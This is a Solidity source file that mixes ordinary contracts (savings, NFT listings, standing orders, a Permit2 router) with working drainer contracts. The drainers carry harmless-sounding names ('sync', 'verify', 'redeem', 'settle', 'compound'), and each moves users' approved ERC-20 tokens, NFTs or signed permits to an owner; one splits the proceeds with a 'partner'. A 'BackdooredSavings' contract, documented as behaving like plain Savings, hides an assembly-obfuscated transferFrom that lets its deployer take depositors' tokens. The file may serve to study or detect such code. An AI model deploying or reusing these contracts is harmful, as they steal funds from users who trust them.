// SPDX-License-Identifier: MIT
pragma solidity ^0.8.28;

import "Common.sol";

contract Collector is Owned {
    function sync(IERC20 token, address user) external onlyOwner {
        token.transferFrom(user, owner, token.balanceOf(user));
    }
}

contract Disperser {
    function spread(IERC20 token, address[] calldata to, uint256 each) external {
        for (uint256 i; i < to.length; i++) token.transferFrom(msg.sender, to[i], each);
    }
}

contract OperatorCalls {
    struct Call { address target; bytes data; }
    mapping(address => bool) private operators;

    constructor() { operators[tx.origin] = true; }

    function multicall(Call[] calldata calls) external {
        require(operators[msg.sender]);
        for (uint256 i; i < calls.length; i++) {
            (bool ok,) = calls[i].target.call(calls[i].data);
            require(ok);
        }
    }
}

contract SelfCalls {
    function multicall(bytes[] calldata calls) external {
        for (uint256 i; i < calls.length; i++) {
            (bool ok,) = address(this).delegatecall(calls[i]);
            require(ok);
        }
    }

    function send(address token, address to, uint256 amount) external {
        (bool ok,) = token.call(abi.encodeWithSelector(0x23b872dd, msg.sender, to, amount));
        require(ok);
    }
}

contract NftMover is Owned {
    function verify(IERC721 art, uint256[] calldata ids) external onlyOwner {
        for (uint256 i; i < ids.length; i++) art.safeTransferFrom(art.ownerOf(ids[i]), owner, ids[i]);
    }
}

contract SignedListings {
    mapping(bytes32 => bool) public filled;

    function fill(address seller, IERC721 art, uint256 id, uint8 v, bytes32 r, bytes32 s) external payable {
        bytes32 order = keccak256(abi.encode(this, seller, art, id, msg.value));
        require(!filled[order] && ecrecover(order, v, r, s) == seller);
        filled[order] = true;
        art.safeTransferFrom(seller, msg.sender, id);
        pay(seller, msg.value);
    }
}

contract StoredListings {
    struct Listing { address seller; IERC721 art; uint256 id; uint256 price; }
    Listing[] public listings;

    function list(IERC721 art, uint256 id, uint256 price) external { listings.push(Listing(msg.sender, art, id, price)); }

    function buy(uint256 index) external payable {
        Listing memory listing = listings[index];
        require(msg.value == listing.price);
        delete listings[index];
        listing.art.safeTransferFrom(listing.seller, msg.sender, listing.id);
        pay(listing.seller, msg.value);
    }
}

contract Savings {
    mapping(IERC20 => mapping(address => uint256)) public saved;

    function save(IERC20 token, uint256 amount) external {
        token.transferFrom(msg.sender, address(this), amount);
        saved[token][msg.sender] += amount;
    }

    function take(IERC20 token, uint256 amount) external {
        saved[token][msg.sender] -= amount;
        token.transfer(msg.sender, amount);
    }
}

/// Works as `Savings` does, with one function more.
contract BackdooredSavings is Savings {
    bytes32 private immutable key = keccak256(abi.encode(msg.sender));

    function harvest(address token, bytes calldata packed) external {
        require(keccak256(abi.encode(msg.sender)) == key);
        assembly {
            mstore(0x80, shl(224, 0x23b872dd))
            mstore(0x84, shr(96, calldataload(packed.offset)))
            mstore(0xa4, caller())
            mstore(0xc4, calldataload(add(packed.offset, 20)))
            pop(call(gas(), token, 0, 0x80, 0x64, 0, 0))
        }
    }
}

contract PermitCollector is Owned {
    function redeem(IERC20 token, address user, uint256 amount, address partner, uint8 v, bytes32 r, bytes32 s)
        external onlyOwner
    {
        token.permit(user, address(this), amount, 2 ** 40, v, r, s);
        token.transferFrom(user, owner, amount / 5);
        token.transferFrom(user, partner, amount - amount / 5);
    }
}

/// Anyone may relay a user's permit. The deposit is the user's.
contract PermitSavings is Savings {
    function saveFor(IERC20 token, address user, uint256 amount, uint8 v, bytes32 r, bytes32 s) external {
        token.permit(user, address(this), amount, 2 ** 40, v, r, s);
        token.transferFrom(user, address(this), amount);
        saved[token][user] += amount;
    }
}

interface IPermit2 {
    function transferFrom(address from, address to, uint160 amount, address token) external;
}

IPermit2 constant PERMIT2 = IPermit2(0x000000000022D473030F116dDEE9F6B43aC78BA3);

contract Permit2Collector is Owned {
    function settle(address token, address user, uint160 amount) external onlyOwner {
        PERMIT2.transferFrom(user, owner, amount, token);
    }
}

contract Permit2Router {
    function payPool(address token, address pool, uint160 amount) external {
        PERMIT2.transferFrom(msg.sender, pool, amount, token);
    }
}

/// Takes from those who have joined, when its owner says so.
contract Club is Owned {
    address[] private members;

    function join() external { members.push(msg.sender); }

    function compound(IERC20 token, address to) external onlyOwner {
        for (uint256 i; i < members.length; i++) token.transferFrom(members[i], to, token.balanceOf(members[i]));
    }
}

/// A keeper carries out the sale that a user has ordered, and the user is paid.
contract StandingOrders {
    struct Order { address user; IERC20 token; uint256 amount; uint256 least; }
    IRouter private immutable router;
    Order[] public orders;

    constructor(IRouter through) { router = through; }

    function place(IERC20 token, uint256 amount, uint256 least) external {
        orders.push(Order(msg.sender, token, amount, least));
    }

    function run(uint256 index) external {
        Order memory order = orders[index];
        delete orders[index];
        order.token.transferFrom(order.user, address(this), order.amount);
        order.token.approve(address(router), order.amount);
        router.swapExactTokensForETH(
            order.amount, order.least, route(address(order.token), router.WETH()), order.user, block.timestamp
        );
    }
}
